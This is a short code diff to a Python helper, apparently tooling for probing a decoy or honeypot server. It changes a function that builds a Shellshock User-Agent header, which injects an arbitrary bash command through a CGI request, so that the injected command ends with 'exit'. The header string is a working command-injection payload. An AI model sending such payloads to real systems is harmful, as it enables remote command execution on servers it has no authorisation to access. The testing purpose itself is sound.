@@ -64,5 +64,5 @@ def usual_probe(server):
 
 def shellshock(command, **options):
     """A request whose answer's body is the output of a bash command in the decoy."""
-    header = f"User-Agent: () {{ :;}}; echo; export PATH=/usr/bin:/bin; exec 2>&1; {command}"
+    header = f"User-Agent: () {{ :;}}; echo; export PATH=/usr/bin:/bin; exec 2>&1; {command}; exit"
     return request("/cgi-bin/status", header, **options)
